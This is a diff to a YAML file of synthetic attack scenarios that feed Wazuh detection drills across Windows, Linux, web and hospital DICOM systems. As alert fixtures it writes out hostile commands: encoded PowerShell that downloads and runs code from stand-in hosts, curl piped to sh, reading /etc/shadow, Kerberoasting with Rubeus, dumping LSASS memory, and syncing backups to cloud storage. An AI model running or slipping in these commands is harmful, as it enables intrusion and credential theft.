@@ -1,6 +1,8 @@
-# The drill's attacks. They are synthetic: each is the few alerts that Wazuh would raise for one MITRE ATT&CK
-# technique. Most trip only the low-level rules that everyday work trips too, because that is where one could hide.
+# Synthetic attacks: each is the few alerts that Wazuh would raise for one MITRE ATT&CK technique. Most trip only the
+# low-level rules that everyday work trips too, because that is where one could hide.
+# The drill plays them all, the gate for retrained models those with `guards`, and the demo's hospital some by name.
 # `rule` names a rule in logs.yaml. An alert with `times` is repeated, and `$n` counts the repeats.
+# A `parent` is the latest process of the same attack with that `image`, so an attack can be a process tree.
 # Outside addresses and domains are those reserved for documentation.
 
 - name: Domain administrators listed
@@ -50,6 +52,71 @@
         original: RUNDLL32.EXE
         command: rundll32 C:\Windows\System32\comsvcs.dll, MiniDump 688 C:\ProgramData\l.dmp full
 
+- name: A macro fetches a payload
+  technique: T1059.005
+  platform: windows
+  seconds_apart: 4
+  alerts:
+    - rule: "61603"
+      with:
+        parent: C:\Windows\explorer.exe
+        image: &word C:\Program Files\Microsoft Office\root\Office16\WINWORD.EXE
+        original: WinWord.exe
+        command: WINWORD.EXE /n "C:\Users\$account\Downloads\Referral letter.docm"
+    - rule: "61603"
+      with:
+        parent: *word
+        image: &wscript C:\Windows\System32\wscript.exe
+        original: wscript.exe
+        command: wscript.exe C:\Users\$account\AppData\Local\Temp\form.vbs
+    - rule: "92000"
+      with:
+        parent: *wscript
+        image: &powershell C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
+        original: PowerShell.EXE
+        command: powershell -nop -w hidden -enc aQBlAHgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkALgBEAG8AdwBuAGwAbwBhAGQAUwB0AHIAaQBuAGcAKAAnAGgAdAB0AHAAcwA6AC8ALwBjAGQAbgAuAGUAeABhAG0AcABsAGUALgBuAGUAdAAvAGYAbwByAG0ALgBwAHMAMQAnACkA
+
+- name: Kerberos tickets are stolen
+  technique: T1558.003
+  platform: windows
+  seconds_apart: 21
+  alerts:
+    - rule: "61603"
+      with:
+        parent: C:\Program Files\Microsoft Office\root\Office16\OUTLOOK.EXE
+        image: &mshta C:\Windows\System32\mshta.exe
+        original: MSHTA.EXE
+        command: mshta.exe "C:\Users\$account\Downloads\Rota March.hta"
+    - rule: "92000"
+      with:
+        parent: *mshta
+        image: *powershell
+        original: PowerShell.EXE
+        command: powershell -nop -w hidden -enc aQB3AHIAIABoAHQAdABwAHMAOgAvAC8AZgBpAGwAZQBzAC4AZQB4AGEAbQBwAGwAZQAuAG4AZQB0AC8AcgAuAGIAaQBuACAALQBPAHUAdABGAGkAbABlACAAQwA6AFwAVQBzAGUAcgBzAFwAUAB1AGIAbABpAGMAXABSAHUAYgBlAHUAcwAuAGUAeABlAA==
+    - {rule: "92213", with: {image: *powershell, path: &rubeus 'C:\Users\Public\Rubeus.exe'}}
+    - {rule: "92004", with: {parent: *powershell, command: 'cmd.exe /c net group "Domain Admins" /domain'}}
+    - {rule: "92032", with: {image: 'C:\Windows\System32\net.exe', original: net.exe, command: 'net group "Domain Admins" /domain'}}
+    - rule: "61603"
+      with: {parent: *powershell, image: *rubeus, original: Rubeus.exe, command: 'Rubeus.exe kerberoast /outfile:C:\Users\Public\h.txt'}
+
+- name: A stolen hash opens a remote shell
+  technique: T1550.002
+  platform: windows
+  seconds_apart: 9
+  alerts:
+    - {rule: "92657", with: {type: "3", source: $inside}}
+    - {rule: "92052", with: {parent: 'C:\Windows\System32\wbem\WmiPrvSE.exe', command: 'cmd.exe /Q /c whoami /all 1> \\127.0.0.1\ADMIN$$\__17 2>&1'}}
+    - {rule: "92032", with: {image: 'C:\Windows\System32\whoami.exe', original: whoami.exe, command: whoami /all}}
+
+- name: A program copies itself to other hosts
+  technique: T1570
+  platform: windows
+  alerts:
+    - rule: "61603"
+      with: {parent: 'C:\Windows\System32\services.exe', image: &worm 'C:\Users\Public\svc.exe', original: svc.exe, command: 'C:\Users\Public\svc.exe -k'}
+    - {rule: "92213", times: 6, with: {image: *worm, path: 'C:\Windows\Temp\stage$n.dll'}}
+    - {rule: "92052", with: {parent: *worm, command: 'cmd.exe /c copy C:\Users\Public\svc.exe \\$inside\ADMIN$$\svc.exe'}}
+
 - name: The SAM hive is saved
   technique: T1003.002
   platform: windows
@@ -80,6 +147,13 @@
   alerts:
     - {rule: "61138", with: {service: kQzvTrwe, command: 'cmd.exe /Q /c whoami > \\127.0.0.1\ADMIN$$\out.txt 2>&1'}}
 
+- name: A service starts encoded PowerShell
+  technique: T1543.003
+  platform: windows
+  guards: true
+  alerts:
+    - {rule: "61138", with: {service: updater, command: cmd.exe /c powershell -nop -w hidden -enc SQBFAFgA}}
+
 - name: A scheduled task calls out
   technique: T1053.005
   platform: windows
@@ -108,7 +182,7 @@
   technique: T1021.001
   platform: windows
   alerts:
-    - {rule: "60106", with: {type: "10", source: 203.0.113.77}}
+    - {rule: "60106", with: {type: "10", source: $outside}}
 
 - name: The security log is cleared
   technique: T1070.001
@@ -116,12 +190,18 @@
   alerts:
     - {rule: "63103"}
 
+- name: The event log is disabled
+  technique: T1562.002
+  platform: windows
+  alerts:
+    - {rule: "61104", with: {title: Windows Event Log, service: EventLog}}
+
 - name: A password is guessed over SSH
   technique: T1110.001
   platform: linux
   alerts:
-    - {rule: "5760", times: 7, with: {result: Failed, source: 203.0.113.77}}
-    - {rule: "5715", with: {result: Accepted, source: 203.0.113.77}}
+    - {rule: "5760", times: 7, with: {result: Failed, source: $outside}}
+    - {rule: "5715", with: {result: Accepted, source: $outside}}
 
 - name: A stolen password is used over SSH
   technique: T1078
@@ -132,8 +212,36 @@
 - name: Password hashes are read
   technique: T1003.008
   platform: linux
+  guards: true
   alerts:
     - {rule: "5402", with: {command: /usr/bin/cat /etc/shadow}}
+
+- name: The web server's account becomes a person
+  technique: T1078.003
+  platform: linux
+  guards: true
+  alerts:
+    - {rule: "5304", with: {user: www-data}}
+
+- name: A script is downloaded and run as root
+  technique: T1105
+  platform: linux
+  guards: true
+  alerts:
+    - {rule: "5402", with: {command: /bin/bash -c curl -s http://203.0.113.66/x | sh}}
+
+- name: Files are synchronised to cloud storage
+  technique: T1567.002
+  platform: linux
+  alerts:
+    - {rule: "5402", with: {command: "/usr/bin/rclone sync /srv/backup mega:drop --transfers 16"}}
+
+- name: A sensor sees a scanner
+  technique: T1046
+  platform: linux
+  guards: true
+  alerts:
+    - {rule: "86601", times: 6, with: {signature: ET SCAN Possible Nmap User-Agent Observed}}
 
 - name: A root shell connects out
   technique: T1059.004
@@ -150,6 +258,7 @@
 - name: The sudoers file is changed
   technique: T1548.003
   platform: linux
+  guards: true
   alerts:
     - {rule: "550", with: {path: /etc/sudoers, event: modified, decoder: syscheck_integrity_changed}}
 
@@ -174,8 +283,17 @@
 - name: The site is searched for forgotten files
   technique: T1595.003
   platform: web
+  guards: true
+  seconds_apart: 0.1
   alerts:
     - {rule: "31101", times: 60, with: {url: "/backup$n.zip", status: "404"}}
+    - {rule: "31151", with: {url: /admin, status: "404"}}
+
+- name: Ports are scanned from outside
+  technique: T1595.001
+  platform: firewall
+  alerts:
+    - {rule: "81628", times: 20, with: {attack: Nmap.Script.Scanner}}
 
 - name: CloudTrail is stopped
   technique: T1562.008
@@ -205,7 +323,13 @@
   technique: T1048
   platform: dicom
   alerts:
-    - {rule: "119004", times: 40, with: {event: "110106", action: R, source: 203.0.113.77}}
+    - {rule: "119004", times: 40, with: {event: "110106", action: R, source: $outside}}
+
+- name: The archive's settings are changed
+  technique: T1565.001
+  platform: dicom
+  alerts:
+    - {rule: "119002", with: {event: "110113", action: E}}
 
 - name: Studies are deleted in bulk
   technique: T1485
